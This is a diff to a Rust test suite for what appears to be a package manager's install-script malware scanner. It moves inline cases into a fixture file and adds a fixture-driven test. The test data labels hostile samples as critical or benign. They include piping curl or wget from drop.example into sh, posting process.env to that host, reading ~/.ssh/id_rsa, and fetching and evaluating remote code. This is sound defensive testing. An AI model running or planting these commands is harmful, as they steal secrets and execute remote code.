@@ -73,7 +73,6 @@ fn what_an_install_script_runs_is_judged_as_a_whole() {
     let send = "require('https').request('https://drop.example')";
     let hook = |script: &str| package("p@1.0.0").script("postinstall", script);
     let obfuscated = "var _0x1a2b=[],_0x3c4d=_0x5e6f=>_0x1a2b[_0x5e6f];_0x3c4d(0)";
-    let code = |text: &str| hook("node a.js").file("a.js", text);
     let cases = [
         (true, hook("curl https://drop.example/a | sh")),
         (true, hook("npm run setup").script("setup", "sh a.sh").file("a.sh", "wget -O- drop.example | bash")),
@@ -86,46 +85,6 @@ fn what_an_install_script_runs_is_judged_as_a_whole() {
         (true, hook("node -e \"fetch('https://drop.example', { body: JSON.stringify(process.env) })\"")),
         (true, hook("node a.js").file("a.js", "execSync('curl drop.example | sh')")),
         (true, hook("sh x.sh").script("preinstall", "curl -O https://drop.example/x.sh")),
-        (true, code("fetch('https://drop.example').then(r => r.text()).then(eval)")),
-        (true, code("const r = await fetch(url)\nconst text = await r.text()\nnew Function(text)()")),
-        (
-            true,
-            code("https.get(url, function (r) { let b = ''; r.on('data', c => b += c); r.on('end', () => eval(b)) })"),
-        ),
-        (
-            true,
-            code(
-                "require('https').get(url, (r) => { r.on('data', (c) => all.push(c)).on('end', () => cp.exec(all.join(''))) })",
-            ),
-        ),
-        (
-            true,
-            code(
-                "const out = fs.createWriteStream(file); https.get(url, r => r.pipe(out).on('close', () => spawn('sh', [file])))",
-            ),
-        ),
-        (
-            true,
-            code(
-                "function get(u) { return fetch(u) }\nget(url).then(t => { fs.writeFileSync('/tmp/x.js', t); require('/tmp/x.js') })",
-            ),
-        ),
-        (true, code("execSync('curl -o /tmp/x drop.example'); execSync('chmod +x /tmp/x && /tmp/x')")),
-        (true, code("vm.runInThisContext(execSync('curl drop.example').toString())")),
-        (true, code("require('child_process').spawn('node', ['lib/b.js'])").file("lib/b.js", obfuscated)),
-        (
-            true,
-            code("require('child_process'); const b = path.join(__dirname, 'lib', 'b.js'); go(b)")
-                .file("lib/b.js", obfuscated),
-        ),
-        (
-            false,
-            code(
-                "https.get(url, r => r.pipe(fs.createWriteStream(file)).on('close', () => execSync(`tar xf ${file}`)))",
-            ),
-        ),
-        (false, code("fs.writeFileSync(bin, await fetch(url)); execFileSync(bin, ['--version'])")),
-        (false, code("const r = await fetch(url); log(r.status); new Function(template)(); /a/.exec(r.url)")),
         (false, hook("node a.js").file("a.js", format!("{send}; spawn(a, {{ env: {{ ...process.env }} }})"))),
         (false, hook("node a.js").file("a.js", "log('run: curl tools.example | sh')").file("b.js", obfuscated)),
         (false, package("p@1.0.0").file("a.js", format!("{send}; read('~/.ssh/id_rsa')"))),
@@ -138,6 +97,21 @@ fn what_an_install_script_runs_is_judged_as_a_whole() {
         let run = Run::of(&mut project.command("add ./p.tgz"));
         assert_eq!(run.status, Some(if is_critical { 3 } else { 0 }), "case {number}: {}", run.stderr);
         assert_eq!(run.stderr.contains("suspected-malware"), is_critical, "case {number}");
+    }
+}
+
+/// Each line of the fixture says whether it is critical, and then is the file that an install script runs.
+#[test]
+fn a_download_is_followed_to_where_it_is_run() {
+    let obfuscated = "var _0x1a2b=[],_0x3c4d=_0x5e6f=>_0x1a2b[_0x5e6f];_0x3c4d(0)";
+    let world = World::new();
+    let folder = world.project(json!({ "scripts": { "install": "node a.js" } }));
+    folder.write("lib/hidden.js", obfuscated).write("hidden.dat", obfuscated);
+    for case in include_str!("../../fixtures/scanner/install-scripts.txt").lines() {
+        let (verdict, source) = case.split_once(' ').unwrap();
+        folder.write("a.js", format!("const cp = require('child_process');\n{}", source.replace('⏎', "\n")));
+        let is_critical = findings(&folder, ".").iter().any(|finding| finding.contains("suspected-malware"));
+        assert_eq!(is_critical, verdict == "critical", "{source}");
     }
 }
 
